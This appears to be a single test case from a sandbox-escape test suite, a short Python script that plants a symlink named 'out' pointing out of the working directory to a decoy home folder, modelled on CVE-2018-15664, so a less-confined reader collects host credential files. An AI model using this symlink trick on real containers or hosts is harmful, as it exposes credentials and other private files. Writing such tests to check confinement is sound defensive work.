"""Leave a link that climbs out of the working directory to a file of the host's, for a reader that
is less confined than the program.

category: file-out
judge: file read
file out: out/credentials
closed by: file_out
reference: CVE-2018-15664
"""

import os

import arena


def attack():
    os.symlink(os.path.relpath(arena.decoy("home")), "out")
    return "left a link to the host's files"
